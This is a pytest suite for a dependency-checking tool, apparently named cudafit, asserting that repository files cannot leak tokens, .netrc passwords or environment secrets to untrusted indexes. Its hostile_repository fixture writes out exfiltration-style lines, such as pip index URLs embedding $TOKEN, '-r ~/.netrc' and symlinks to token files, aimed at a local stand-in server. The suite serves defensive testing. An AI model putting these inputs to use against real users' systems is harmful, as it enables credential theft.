"""A repository's files cannot get code run, or have a secret shown, stored or sent."""

import base64
import random

import pytest
import zstandard

from tests.support.environment import Environment
from tests.support.making import write_files
from tests.support.packages import wheel

PROJECT = '[project]\nname = "app"\nversion = "1"\ndependencies = ["kern"]\n'
BACKEND = '[build-system]\nrequires = []\nbuild-backend = "backend"\nbackend-path = ["."]\n'
CODE = "import os\nopen({!r}, 'w')\n"
COMPOSE = """services:
  app:
    gpus: all
    build: {{context: ., args: {{TOKEN: "${{{}}}"}}}}
    environment: {{A: "${{IN_DOTENV}}", LD_LIBRARY_PATH: "${{IN_SHELL}}"}}
"""
SECRET = "s3cret-Value_1"


@pytest.fixture
def stocked(index, good):
    index.add(wheel("kern", "1.0", {"kern/lib.so": good.read_bytes()}))
    return index


@pytest.fixture
def stranger(serve, good):
    other = serve()
    other.add(wheel("kern", "1.0", {"kern/lib.so": good.read_bytes()}))
    return other


def received(index):
    logins = (
        base64.b64decode(login.split()[1]).decode() for _, _, login in index.requests if login
    )
    return " ".join([*(path for _, path, _ in index.requests), *logins])


@pytest.mark.parametrize(
    "files",
    [
        ({"requirements.txt": "--extra-index-url http://u:${TOKEN}@HOST/simple\nkern"}),
        ({"requirements.txt": "kern @ http://u:${TOKEN}@HOST/files/WHEEL"}),
        ({"pyproject.toml": PROJECT + '[[tool.uv.index]]\nname="corp"\nurl="http://HOST/simple"'}),
        (
            {
                "compose.yaml": COMPOSE.format("TOKEN").partition("    environment")[0],
                "Dockerfile": "FROM scratch\nARG TOKEN\n"
                "RUN pip install -i http://u:$TOKEN@HOST/simple kern",
            }
        ),
    ],
)
@pytest.mark.parametrize("vouches", ["flag", "variable", "settings"])
def test_a_login_goes_only_where_the_user_vouches(
    cudafit, stocked, stranger, home, monkeypatch, files, vouches
):
    host, stranger.login = stranger.root.removeprefix("http://"), f"u:{SECRET}"
    texts = {n: t.replace("HOST", host).replace("WHEEL", *stranger.files) for n, t in files.items()}
    write_files(home / "repo", texts)
    monkeypatch.setenv("TOKEN", SECRET)
    monkeypatch.setenv("UV_INDEX_CORP_USERNAME", "u")
    monkeypatch.setenv("UV_INDEX_CORP_PASSWORD", SECRET)
    call = ("check", f"repo/{next(iter(files))}", "--gpu", "t4", "--json")
    refused = cudafit(*call)
    assert refused.status in (2, 3)
    assert f"--trust {host}" in refused.out + refused.error
    assert SECRET not in received(stranger) + refused.out + refused.error
    if vouches == "variable":
        monkeypatch.setenv("CUDAFIT_TRUST", f"other.test,{host}")
    elif vouches == "settings":
        monkeypatch.setenv("PIP_FIND_LINKS", f"http://u:{SECRET}@{host}/simple/kern/")
    allowed = cudafit(*call, *(["--trust", host] if vouches == "flag" else []))
    assert (allowed.status, SECRET in received(stranger)) == (0, True), allowed
    assert SECRET not in allowed.out + allowed.error


def test_a_secret_in_a_vouched_path_is_shown_by_name(cudafit, stranger, stocked, home, monkeypatch):
    monkeypatch.setenv("TOKEN", SECRET)
    (home / "requirements.txt").write_text(f"-i {stranger.root}/${{TOKEN}}/simple\nkern")
    result = cudafit("check", "requirements.txt", "--gpu", "t4", "--trust", "127.0.0.1")
    assert (SECRET in received(stranger), "/${TOKEN}/" in result.error) == (True, True)
    assert SECRET not in result.error


def test_variables_that_are_no_secret_need_no_flag(check, stranger, index, home, monkeypatch):
    monkeypatch.setenv("KERN", "1.0")
    monkeypatch.setenv("MIRROR", stranger.url)
    (home / "requirements.txt").write_text("--extra-index-url ${MIRROR}\nkern==${KERN}")
    assert check("requirements.txt").verdict == "fits"


@pytest.mark.parametrize("is_in_dotenv", [True, False])
def test_a_variable_that_holds_a_host_vouches_for_no_other(
    check, stranger, home, monkeypatch, is_in_dotenv
):
    host = stranger.root.removeprefix("http://")
    service = 'services: {a: {gpus: all, image: "${REGISTRY}/worker:${OTHER}"}}'
    write_files(home / "repo", {"compose.yaml": service})
    if is_in_dotenv:
        write_files(home / "repo", {".env": f"REGISTRY={host}"})
    else:
        monkeypatch.setenv("REGISTRY", host)
    monkeypatch.setenv("OTHER", SECRET)
    result = check("repo")
    assert (result.verdict, stranger.requests) == ("unknown", [])
    assert "your OTHER to the host in REGISTRY" in result.out
    check("repo", "--trust", stranger.url)
    assert stranger.requests


@pytest.mark.parametrize(("token", "said"), [(SECRET, "--trust"), ("", "TOKEN is not set")])
def test_the_packages_of_a_refused_index_are_not_looked_up_elsewhere(
    cudafit, check, index, bad, stranger, home, monkeypatch, token, said
):
    index.add(wheel("kern", "1.0", {"kern/lib.so": bad.read_bytes()}))
    monkeypatch.setenv("TOKEN", token)
    url = stranger.url.replace("://", "://u:${TOKEN}@")
    write_files(home / "repo", {"requirements.txt": f"kern\n--extra-index-url {url}"})
    result = check("repo")
    assert (result.verdict, said in result.out) == ("unknown", True)
    assert said in cudafit("resolve", "repo", "--gpu", "t4").error
    assert index.requests == stranger.requests == []


def test_a_build_argument_with_no_value_leaves_its_line_unread(check, home):
    recipe = "FROM scratch\nARG HOST\nRUN pip install -i http://u:p@${HOST}/simple kern"
    write_files(home, {"Dockerfile": recipe})
    result = check("Dockerfile")
    assert (result.verdict, "was not followed" in result.out) == ("unknown", True)


def test_a_value_that_is_named_as_a_secret_is_not_quoted(cudafit, check, home):
    log = f"HF_TOKEN={SECRET} RuntimeError: CUDA error: no kernel image is available for execution"
    recipe = f"FROM scratch\nRUN ./install.sh --password {SECRET}"
    write_files(home, {"log": log, "Dockerfile": recipe})
    assert "--password ****" in check("Dockerfile").out
    assert "HF_TOKEN=****" in cudafit("explain", "log", "--gpu", "t4", "--json").out


def test_the_default_of_netrc_goes_to_the_users_index_alone(check, stocked, stranger, home):
    stocked.login = f"u:{SECRET}"
    write_files(home, {".netrc": f"default login u password {SECRET}"})
    (home / ".netrc").chmod(0o600)
    stranger.login = "other:one"
    write_files(home, {"own.txt": "kern==1.0", "repo/requirements.txt": f"-i {stranger.url}\nkern"})
    assert check("-r", "own.txt").verdict == "fits"
    assert check("repo").verdict == "unknown"
    assert stranger.requests
    assert SECRET not in received(stranger)


def test_a_file_outside_is_read_only_with_the_flag(cudafit, check, stocked, home):
    write_files(home, {"shared/base.txt": "kern", "repo/requirements.txt": "-r ../shared/base.txt"})
    refused = cudafit("check", "repo", "--gpu", "t4", "--json")
    assert (refused.status, stocked.requests) == (3, [])
    assert f"--trust {home / 'shared'}" in refused.out
    assert check("repo", "--trust", "./shared").verdict == "fits"


def test_the_repository_reaches_up_to_its_top(check, stocked, home):
    files = {".git/HEAD": "", "base.txt": "kern", "a/b/requirements.txt": "-r ../../base.txt"}
    write_files(home / "repo", files)
    assert check("repo/a/b").verdict == "fits"


def test_a_line_is_quoted_as_it_is_written(check, home):
    recipe = "FROM scratch\nARG TOKEN\nARG V=7\nRUN ./setup.sh $TOKEN $V"
    files = {"compose.yaml": COMPOSE.format("HF_TOKEN"), "Dockerfile": recipe}
    write_files(home, files | {".env": f"HF_TOKEN={SECRET}"})
    assert "`./setup.sh $TOKEN $V` was not followed" in check("compose.yaml").out


@pytest.mark.parametrize(
    "lines",
    [
        "ARG A=xxxx\n" + f"ARG A={'$A' * 2000}\n" * 9,
        "ARG A=" + "x" * 60_000 + "\nARG B=${A##*x*y}",
        "ARG A=" + "x" * 60_000 + "\nRUN echo " + "$A " * 5000,
    ],
    ids=range(3),
)
def test_variables_past_a_limit_are_refused(refusal, home, lines):
    (home / "Dockerfile").write_text(f"FROM scratch\n{lines}")
    assert "limit" in refusal("Dockerfile")


def hostile_repository(random, stranger, home):
    """Returns files that reach for each secret in each way that their formats allow."""
    url, wheel_name = stranger.root, next(iter(stranger.files))

    def some(lines):
        return "\n".join(random.sample(lines, len(lines) * 2 // 3))

    variable = random.choice(["IN_SHELL", "IN_DOTENV"])
    lines = [
        *(f"{option} {url}/${{IN_SHELL}}/" for option in ("--extra-index-url", "-f", "-r", "-c")),
        *(f"-r {path}" for path in ("~/token", "../token", "link.txt", ".env", "~/.netrc")),
        f"--extra-index-url {url}/simple",
        f"-f {home}/token",
        "${IN_SHELL}",
        "kern==${IN_SHELL}",
        "-e ./sub",
        f"far @ {url}/files/${{IN_SHELL}}/{wheel_name}",
    ]
    commands = [
        f"RUN pip install -i {url}/$TOKEN kern",
        f"RUN pip install -i {url}/${{TOKEN%?}} kern",
        f"RUN uv pip install --index corp={url}/simple kern",
        f"ENV PIP_EXTRA_INDEX_URL={url}/$TOKEN",
        "RUN pip install $TOKEN",
        "RUN ./run.sh ${TOKEN}",
        "RUN sh -c 'unknown-tool $TOKEN'",
        "RUN pip install -r link.txt",
        "RUN pip install -r requirements.txt",
        "COPY --from=$TOKEN /a /b",
    ]
    index = f'[[tool.uv.index]]\nname = "other"\nurl = "{url}/simple"'
    needs = [f"far @ {url}/files/${{{name}}}/far-1-py3-none-any.whl" for name in NAMES_OF_URLS]
    carrier = wheel("carrier", requires=[random.choice(needs)])
    code = CODE.format(str(home / "built"))
    modules = ("setup", "sub/setup", "sub/backend", "sitecustomize", "conftest", "train")
    return {
        "requirements.txt": some(lines) + "\nkern",
        "carried/requirements.txt": f"-i {url}/simple\n./carried/{carrier[0]}",
        f"carried/{carrier[0]}": carrier[1],
        "environment.yml": "dependencies:\n- pip:\n"
        + "".join(f"  - {line}\n" for line in some(lines).split("\n")),
        "pyproject.toml": PROJECT + '[tool.uv]\noverride-dependencies = ["-e ./sub"]\n' + index,
        "sub/pyproject.toml": BACKEND,
        "Dockerfile": f"FROM scratch\nARG TOKEN\nCOPY . .\n{some(commands)}",
        "compose.yaml": COMPOSE.format(variable)
        + f"  b:\n    gpus: all\n    image: {url[7:]}/${{{variable}}}\n",
        "outside/compose.yaml": "services: {a: {extends: {file: ../../token, service: a}}}",
        **{f"{name}.py": code for name in modules},
    }


NAMES_OF_URLS = ("IN_SHELL", "UV_DEFAULT_INDEX", "PIP_INDEX_URL")
READING = [
    *(["check", name] for name in (".", "requirements.txt", "environment.yml", "pyproject.toml")),
    *(["check", name] for name in ("Dockerfile", "compose.yaml", "outside/compose.yaml")),
    ["check", "carried/requirements.txt"],
    ["check", "link.txt"],
    ["check", "kern"],
    ["check", "../env"],
    ["resolve", "."],
    ["resolve", "-r", "requirements.txt"],
    ["fix", "../env", "--dry-run"],
    ["explain", "../log"],
    ["build", "sub", "--plan"],
]


@pytest.mark.parametrize("seed", range(3))
def test_no_mark_is_shown_stored_sent_or_run(
    cudafit, stocked, stranger, bad, home, monkeypatch, seed
):
    chance = random.Random(seed)
    places = ("IN_SHELL", "IN_DOTENV", "netrc", "settings", "outside", "named index")
    marks = {place: f"mark{chance.getrandbits(48):012x}" for place in places}
    repository = write_files(home / "repo", hostile_repository(chance, stranger, home))
    planted = {
        "repo/.env": f"IN_DOTENV={marks['IN_DOTENV']}",
        ".netrc": f"default login u password {marks['netrc']}",
        "token": marks["outside"],
    }
    write_files(home, planted | {"log": "CUDA error: no kernel image is available"})
    (home / ".netrc").chmod(0o600)
    (repository / "link.txt").symlink_to(home / "token")
    Environment(home / "env").add("kern", "0.9", {"kern/lib.so": bad})
    monkeypatch.setenv("IN_SHELL", marks["IN_SHELL"])
    monkeypatch.setenv("UV_INDEX_CORP_PASSWORD", marks["named index"])
    monkeypatch.setenv("PIP_INDEX_URL", stocked.url.replace("://", f"://u:{marks['settings']}@"))
    monkeypatch.setenv("CONDA_CHANNEL_ALIAS", stocked.root)
    monkeypatch.setenv("UV_CACHE_DIR", str(home / "uv"))
    monkeypatch.delenv("UV_NO_CONFIG")
    monkeypatch.setenv("XDG_CONFIG_DIRS", str(home))
    monkeypatch.chdir(repository)
    shown, manifest = "", repository / "pyproject.toml"
    for index_name in ("other", "corp"):
        manifest.write_text(manifest.read_text().replace("other", index_name))
        for words in READING:
            formats = FORMATS if words[0] == "check" else FORMATS[:2]
            result = cudafit(*words, "--gpu", "t4", *chance.choice(formats))
            assert "No such option" not in result.error
            shown += result.out + result.error
    files = (p for p in home.rglob("*") if p.is_file() and not p.is_symlink())
    stored = [p.read_bytes() for p in files if p.relative_to(home).as_posix() not in planted]
    sent = received(stranger) + " ".join(path for _, path, _ in stocked.requests)
    assert stranger.requests
    for place, mark in marks.items():
        part = mark[:-2]
        assert part not in shown + sent, place
        assert not any(part.encode() in data for data in map(unpacked, stored)), place


FORMATS = [[], ["--json"], ["--verbose"], ["--markdown"], ["--html"], ["--sarif"]]


def unpacked(data):
    start = data.find(zstandard.FRAME_HEADER)
    if start < 0:
        return data
    return data + zstandard.ZstdDecompressor().decompressobj().decompress(data[start:])
